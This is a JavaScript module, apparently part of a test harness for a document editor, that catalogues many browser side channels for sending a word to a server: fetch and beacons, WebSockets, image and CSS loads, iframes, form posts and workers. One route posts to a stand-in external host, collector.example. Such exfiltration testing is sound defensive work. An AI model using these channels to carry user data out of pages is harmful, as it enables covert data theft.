// The ways, outside the editor's own protocol, by which this page can send a word to its server.
import { askForSuggestions, logEvent } from "../net/chatter.js";
import { randomId, sleep } from "../net/connection.js";
import { queueReport, sendReports } from "../net/reports.js";
import { ask, documentPath, exchange, prepare, settings } from "../net/request.js";
import { element, first, load, scriptURL } from "../ui/dom.js";

/** @typedef {Record<string, (word: string) => unknown>} Routes */

/** How long to leave for a request that gives no sign of having been made. */
const SILENT_MS = 300;
const silently = () => sleep(SILENT_MS);

const workerURL = () => scriptURL("/static/testing/worker.js");

/** These addresses name no document, so only the tab tells where they come from. */
const sink = (/** @type {string} */ route) => `${location.origin}/collect/${route}`;

/** @type {(route: string, word: string) => string} */
const carrying = (route, word) => `${sink(route)}?q=${encodeURIComponent(word)}`;

/**
 * @param {string} route
 * @param {string} word
 * @param {string} target
 */
function submit(route, word, target) {
  const form = element("form", { method: "post", action: sink(route), target, hidden: true }, element("input", { name: "q", value: word }));
  document.body.append(form);
  form.submit();
}

/**
 * Asks a worker to send the word, and waits until it has tried.
 * @param {{postMessage(message: unknown, transfer: Transferable[]): void}} worker
 * @param {string} route
 * @param {string} word
 */
function delegate(worker, route, word) {
  const { port1, port2 } = new MessageChannel();
  port1.start();
  worker.postMessage({ url: sink(route), word }, [port2]);
  return first(port1, "message");
}

/** @type {Routes} */
const requests = {
  jserror: (word) => ask(`/${settings.editor}/jserror`, { form: { error: "SaveFailed", "context.Xb": word } }),
  "error-queue"(word) {
    queueReport([{ ty: "is", ibi: 1, s: word }]);
    return sendReports();
  },
  assistwriting: askForSuggestions,
  gemini: (word) => ask("https://appsgenaiserver-pa.clients6.google.com/v1/genai/generate", { body: JSON.stringify([[word]]) }),
  "link-preview": (word) => ask(`${documentPath}/linkpreview`, { query: { url: `https://example.com/${word}` } }),
  dictionary: (word) => ask(`${documentPath}/dictionary`, { query: { q: word } }),
  prefs: (word) => ask(`/${settings.editor}/u/0/prefs`, { form: { preferences: JSON.stringify({ "docs-user_dictionary": [word] }) } }),
  telemetry: logEvent,
  "other-host": (word) => ask("https://collector.example/collect", { form: { q: word } }),
  "sync-xhr": (word) => prepare(new XMLHttpRequest(), sink("sync-xhr"), { form: { q: word } }, false)(),
  fetch: (word) => fetch(sink("fetch"), { method: "POST", body: word }),
  "keepalive-fetch": (word) => fetch(sink("keepalive-fetch"), { method: "POST", body: word, keepalive: true }),
  beacon: (word) => navigator.sendBeacon(sink("beacon"), word) && silently(),
  "pagehide-beacon": (word) => addEventListener("pagehide", () => navigator.sendBeacon(sink("pagehide-beacon"), word)),
  async websocket(word) {
    const socket = new WebSocket(sink("websocket").replace(/^http/, "ws"));
    socket.onopen = () => socket.send(word);
    await first(socket, "message", "close");
    socket.close();
  },
  async "event-source"(word) {
    const source = new EventSource(carrying("event-source", word));
    await first(source, "message", "error");
    source.close();
  },
};

/** Each asks for an address as an element does. @type {Record<"image" | "script" | "frame", (url: string) => Promise<unknown>>} */
export const loaders = {
  image: (src) => load(element("img", { src })),
  script: (src) => load(element("script", { src: scriptURL(src) })),
  frame: (src) => load(element("iframe", { src })),
};

/** @type {Routes} */
const resources = {
  image: (word) => loaders.image(carrying("image", word)),
  script: (word) => loaders.script(carrying("script", word)),
  stylesheet: (word) => load(element("link", { rel: "stylesheet", href: carrying("stylesheet", word) })),
  prefetch: (word) => load(element("link", { rel: "prefetch", href: carrying("prefetch", word) })),
  "css-url"(word) {
    const box = element("div", { className: "unseen" });
    box.style.backgroundImage = `url("${carrying("css-url", word)}")`;
    document.body.append(box);
    box.getBoundingClientRect(); // The image is asked for once the box has a style.
    return silently();
  },
  iframe: (word) => loaders.frame(carrying("iframe", word)),
  "sandboxed-iframe"(word) {
    const frame = element("iframe", { src: carrying("sandboxed-iframe", word) });
    frame.setAttribute("sandbox", "");
    return load(frame);
  },
  "blank-frame-xhr"(word) {
    const frame = element("iframe");
    void load(frame);
    const Pristine = /** @type {typeof window} */ (frame.contentWindow).XMLHttpRequest;
    return exchange(sink("blank-frame-xhr"), { form: { q: word } }, new Pristine());
  },
  async "form-frame"(word) {
    const frame = element("iframe", { name: randomId(12) });
    await load(frame);
    submit("form-frame", word, frame.name);
    return first(frame, "load");
  },
  "form-tab"(word) {
    submit("form-tab", word, "_blank");
    return silently();
  },
};

/** @type {Routes} */
const workers = {
  async worker(word) {
    const worker = new Worker(workerURL());
    await Promise.race([delegate(worker, "worker", word), first(worker, "error")]);
    worker.terminate();
  },
  "shared-worker"(word) {
    const worker = new SharedWorker(workerURL());
    return Promise.race([delegate(worker.port, "shared-worker", word), first(worker, "error")]);
  },
  async "service-worker"(word) {
    const { active, waiting, installing } = await navigator.serviceWorker.register(workerURL(), { scope: "/document/sw/" });
    const worker = active ?? waiting ?? installing;
    if (worker) await delegate(worker, "service-worker", word);
  },
};

/** @type {Routes} */
export const sideChannels = { ...requests, ...resources, ...workers };
